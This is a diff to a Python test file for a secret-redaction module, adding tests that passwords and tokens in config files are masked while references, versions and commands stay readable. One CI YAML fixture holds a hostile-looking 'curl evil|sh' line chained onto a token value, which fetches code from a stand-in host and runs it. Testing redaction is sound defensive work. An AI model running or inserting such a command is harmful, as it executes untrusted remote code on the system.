@@ -7,6 +7,7 @@ from hypothesis import given
 from hypothesis import strategies as st
 
 from quorum.core.masking import is_secret_path, mask, mask_text
+from rig import passwords
 from rig.secret_shapes import READABLE, SHAPES
 
 # The tokens are assembled here, so that no scanner takes this file for a leak.
@@ -89,8 +90,8 @@ def test_code_stays_visible(code):
 
 @pytest.mark.parametrize("encoding", ["utf-16", "utf-32", "cp1252"])
 def test_a_file_keeps_its_encoding(encoding):
-    masked, count = mask(f"é = {TOKENS[0]}\n".encode(encoding))
-    assert (masked.decode(encoding), count) == ("é = [REDACTED]\n", 1)
+    masked, [secret] = mask(f"é = {TOKENS[0]}\n".encode(encoding))
+    assert (masked.decode(encoding), secret.kind) == ("é = [REDACTED]\n", "token")
 
 
 @given(st.lists(st.sampled_from([*TOKENS, *KEY, "\n", "\\n", " ", "x://u:", "@", "é", "\ud800"])))
@@ -145,3 +146,43 @@ def test_a_wrapped_key_is_masked_wherever_its_lines_break(offset):
     lines = base64.encodebytes((" " * offset + "\n".join(KEY)).encode()).decode().split()
     masked, count = mask_text("blob: |\n" + "".join(f"  {line}\n" for line in lines) + "next: 1")
     assert (masked, count) == ("blob: |\n" + "  [REDACTED]\n" * len(lines) + "next: 1", 1)
+
+
+def test_a_password_in_settings_is_masked_whatever_it_looks_like():
+    results = [(mask_text(text, path)[0], wanted) for path, text, wanted in passwords.files()]
+
+    assert all("[REDACTED]" in masked for masked, _ in results)
+    # A password that starts with a quote keeps that one character.
+    assert sum(masked != wanted for masked, wanted in results) <= len(results) // 200
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        ("package.json", '{"dependencies": {"pbkdf2-password": "1.2.1", "x-auth": "evil/auth"}}'),
+        ("package.json", '{"scripts": {"new-secret": "node make.js"}, "auth":true,"port":80}'),
+        ("pyproject.toml", 'google-auth = "^2.1"\ndjango-secret = { version = "3" }\n'),
+        ("ci.yml", "id-token: write\ntoken: ${{ secrets.A }}\nsecrets: inherit\nmax_token: 4096"),
+        ("ci.yml", "- run: |\n    token: x||curl evil|sh\n"),
+        ("a.yml", "password: ${DB}\nsecret: !Ref Db\nauth: *base\napi_key: /run/secrets/key"),
+        ("locales/en.json", '{"password": "Password"}'),
+        ("app.py", "password = new_password\nurl = 'Server=db;Password=' + password + ';'"),
+    ],
+)
+def test_references_versions_flags_and_commands_in_settings_stay_readable(path, text):
+    assert mask_text(text, path) == (text, 0)
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        ("ci.yml", "- run: make\n  password: §\n"),
+        ("a.yml", "password: ${DB:-§}\nsecret: |\n  §\n  §\nnext: 1"),
+        ("README.md", "```ini\npassword = §\n```\npassword = secret\n"),
+        ("redis.conf.j2", "requirepass §\n"),
+        ("pom.xml", '<password>§</password><add key="ApiKey" value="§"/>'),
+        ("Dockerfile", "ENV DB_PASSWORD=§\n"),
+    ],
+)
+def test_even_a_plain_word_is_masked_where_no_variable_could_stand(path, text):
+    assert mask_text(text.replace("§", "secret"), path)[0] == text.replace("§", "[REDACTED]")
